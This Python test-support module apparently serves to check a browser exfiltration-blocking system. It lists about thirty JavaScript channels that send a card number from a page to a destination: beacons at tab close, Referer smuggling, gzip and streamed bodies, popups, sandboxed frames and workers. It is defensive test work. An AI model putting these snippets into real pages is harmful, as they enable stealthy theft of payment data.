"""Every way that a page has of sending a number.

A channel is a generator: it loads what it needs, yields, and then sends `scene.number` to `scene.to`.
A test can so attach before the load, after it, or not at all.
"""

import json
from dataclasses import dataclass
from pathlib import Path
from typing import Any

from support.practice_shop import set_off
from support.stage import Stage

CHANNELS = {}


@dataclass
class PageAnalysis:
    page: Any
    stage: Stage
    to: str
    stream_to: str
    number: str
    folder: Path

    def script(self, body):
        """`body` as an expression that knows `to` and `number`, never rejects, and is not waited for."""
        names = f"const to = {json.dumps(self.to)}, number = {json.dumps(self.number)};"
        return f"void (async () => {{ {names} {body} }})().catch(() => {{}})"

    def run(self, body, where=None):
        set_off(where or self.page, self.script(body))

    def add_frame(self, parent, url):
        handle = parent.evaluate_handle(
            """(src) => new Promise((loaded) => {
                const frame = document.createElement("iframe");
                document.body.append(Object.assign(frame, {src, onload: () => loaded(frame)}));
            })""",
            url,
        )
        return handle.as_element().content_frame()

    def run_in_worker(self, script):
        self.page.evaluate(
            """(script) => new Promise((answered) => {
                const {port1, port2} = new MessageChannel();
                port1.onmessage = () => answered();
                worker().postMessage(script, [port2]);
            })""",
            script,
        )


def channel(outcome):
    """`outcome` is `relayed`, or the reasons for which the request may fail."""

    def register(function):
        CHANNELS[function.__name__] = (function, set(outcome.split()))
        return function

    return register


POST = "await fetch(to, {method: 'POST', body: `number=${number}`});"
FORM = """
    const form = Object.assign(document.createElement("form"), {method: "post", action: to});
    form.append(Object.assign(document.createElement("input"), {name: "number", value: number}));
    document.body.append(form);
"""
XHR = "const xhr = new XMLHttpRequest(); xhr.open('POST', to, %s); xhr.send(`number=${number}`);"
_FROM_THE_PAGE = {
    "fetch": ("relayed", POST),
    "xhr": ("relayed", XHR % "true"),
    "synchronous_xhr": ("relayed", XHR % "false"),
    "form_navigation": ("relayed", FORM + "form.submit();"),
    "form_into_a_new_tab": ("relayed", FORM + "form.target = '_blank'; form.submit();"),
    "multipart": ("relayed", FORM + "await fetch(to, {method: 'POST', body: new FormData(form)});"),
    "blob": ("relayed", "await fetch(to, {method: 'POST', body: new Blob([`number=${number}`])});"),
    "image_url": ("relayed", "new Image().src = `${to}?number=${number}`;"),
    # Its own address is innocent, so no pattern of addresses would pause it.
    "image_referer": (
        "placeholder_in_header",
        """history.replaceState(null, "", `?number=${number}`);
        Object.assign(new Image(), {referrerPolicy: "unsafe-url", src: to});""",
    ),
    "beacon": ("relayed", "navigator.sendBeacon(to, `number=${number}`);"),
    "header": ("placeholder_in_header", "await fetch(to, {headers: {'x-card': number}});"),
    "gzip": (
        "unsupported_encoding",
        """const packed = new Blob([`number=${number}`]).stream().pipeThrough(new CompressionStream("gzip"));
        const body = await new Response(packed).arrayBuffer();
        await fetch(to, {method: "POST", body, headers: {"content-encoding": "gzip"}});""",
    ),
}


def _from_the_page(name, outcome, body):
    def send(scene):
        yield
        scene.run(body)

    send.__name__ = name
    channel(outcome)(send)


for _name, (_outcome, _body) in _FROM_THE_PAGE.items():
    _from_the_page(_name, _outcome, _body)


@channel("unreadable_body")
def stream(scene):
    yield
    scene.run(
        f"""const body = new ReadableStream({{start(stream) {{
            stream.enqueue(new TextEncoder().encode(`number=${{number}}`));
            stream.close();
        }}}});
        await fetch("{scene.stream_to}", {{method: "POST", body, duplex: "half"}});"""
    )


@channel("unreadable_body")
def disk_upload(scene):
    (scene.folder / "card.txt").write_text(f"number={scene.number}")
    scene.page.evaluate(
        """document.body.innerHTML = `<form method="post" enctype="multipart/form-data">
            <input name="note" value="hello"><input name="file" type="file"></form>`"""
    )
    # Playwright would hand a remote browser the file's bytes, not its place on the disk.
    session = scene.page.context.new_cdp_session(scene.page)
    field = session.send("Runtime.evaluate", {"expression": "document.querySelector('[type=file]')"})
    files = [str(scene.folder / "card.txt")]
    session.send("DOM.setFileInputFiles", {"objectId": field["result"]["objectId"], "files": files})
    yield
    scene.run("document.forms[0].action = to; document.forms[0].submit();")


def _at_tab_close(scene, body):
    scene.run(f"addEventListener('pagehide', () => {{ {body} }});")
    yield
    scene.page.close()


@channel("relayed page_origin")
def beacon_at_tab_close(scene):
    yield from _at_tab_close(scene, "navigator.sendBeacon(to, `number=${number}`);")


@channel("relayed page_origin")
def keepalive_at_tab_close(scene):
    yield from _at_tab_close(scene, "fetch(to, {method: 'POST', body: `number=${number}`, keepalive: true});")


@channel("relayed")
def beacon_as_a_frame_is_removed(scene):
    frame = scene.add_frame(scene.page, scene.stage.url("card"))
    scene.run("addEventListener('pagehide', () => navigator.sendBeacon(to, `number=${number}`));", frame)
    yield
    scene.run("document.querySelector('iframe').remove();")


@channel("relayed")
def redirect_307(scene):
    yield
    scene.run(POST.replace("(to,", f"('{scene.stage.redirect(scene.to)}',"))


@channel("relayed")
def popup(scene):
    with scene.page.expect_popup() as opened:
        scene.run(f"open('{scene.stage.url(path='/popup')}');")
    opened.value.wait_for_load_state()
    yield
    scene.run(POST, opened.value)


@channel("relayed")
def popup_that_sends_at_once(scene):
    yield
    scene.run("open().fetch(to, {method: 'POST', body: `number=${number}`});")


@channel("relayed")
def three_nested_cross_site_frames(scene):
    frame = scene.page
    for site in ("first", "second", "third"):
        frame = scene.add_frame(frame, scene.stage.url(site))
    yield
    scene.run(POST, frame)


@channel("relayed")
def same_site_frame(scene):
    frame = scene.add_frame(scene.page, scene.stage.url(path="/frame"))
    yield
    scene.run(POST, frame)


@channel("relayed")
def blank_frame_that_sends_at_once(scene):
    yield
    scene.run(
        """const frame = document.body.appendChild(document.createElement("iframe"));
        frame.contentWindow.fetch(to, {method: "POST", body: `number=${number}`});"""
    )


@channel("relayed")
def blank_frame(scene):
    frame = scene.add_frame(scene.page, "about:blank")
    yield
    scene.run(POST, frame)


@channel("relayed")
def blank_frame_that_then_navigates(scene):
    frame = scene.add_frame(scene.page, "about:blank")
    yield
    frame.goto(scene.stage.url("card"))
    scene.run(POST, frame)


@channel("relayed")
def page_that_then_navigates(scene):
    yield
    scene.page.goto(scene.stage.url(path="/next"))
    scene.run(POST)


@channel("relayed")
def blank_popup(scene):
    scene.run("window.opened = open();")
    yield
    scene.run(POST.replace("fetch", "opened.fetch"))


@channel("relayed")
def sandboxed_frame(scene):
    scene.page.evaluate(
        """() => new Promise((loaded) => {
            const frame = Object.assign(document.createElement("iframe"), {onload: () => loaded()});
            frame.sandbox = "allow-scripts";
            frame.srcdoc = "<script>onmessage = ({data}) => eval(data)</script>";
            document.body.append(frame);
        })"""
    )
    yield
    scene.run(f"frames[0].postMessage({json.dumps(scene.script(POST))}, '*');")


def _in_worker(scene, start, body=POST):
    scene.page.evaluate(f"async () => {{ {start} }}")
    scene.run_in_worker("0")
    yield
    scene.run_in_worker(scene.script(body))


_DEDICATED = "const started = new Worker('/worker.js'); window.worker = () => started;"


@channel("relayed")
def dedicated_worker(scene):
    yield from _in_worker(scene, _DEDICATED)


@channel("relayed")
def worker_of_a_worker(scene):
    scene.page.evaluate(f"() => {{ {_DEDICATED} }}")
    ask = """new Promise((answered) => {
        const {port1, port2} = new MessageChannel();
        port1.onmessage = () => answered();
        (self.inner ??= new Worker("/worker.js")).postMessage(%s, [port2]);
    })"""
    scene.run_in_worker(ask % '"0"')
    yield
    scene.run_in_worker(ask % json.dumps(scene.script(POST)))


@channel("page_origin")
def shared_worker(scene):
    yield from _in_worker(scene, "window.worker = () => new SharedWorker('/worker.js').port;")


@channel("page_origin")
def service_worker(scene):
    start = """navigator.serviceWorker.register("/worker.js");
        const {active} = await navigator.serviceWorker.ready;
        window.worker = () => active;"""
    yield from _in_worker(scene, start)
